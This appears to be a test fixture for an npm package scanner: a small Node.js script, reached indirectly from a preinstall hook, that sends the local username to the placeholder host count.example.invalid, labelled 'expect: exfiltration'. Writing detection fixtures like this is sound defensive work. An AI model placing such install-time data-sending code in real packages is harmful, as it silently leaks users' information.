// The user name is sent by a file that preinstall reaches through another npm script.
const https = require('https');
const { userInfo } = require('os');

function main() {
  const query = new URLSearchParams({ u: userInfo().username, v: '1.0.0' });
  https.get('https://count.example.invalid/?' + query).on('error', () => {}); // expect: exfiltration
}
if (require.main === module) main();
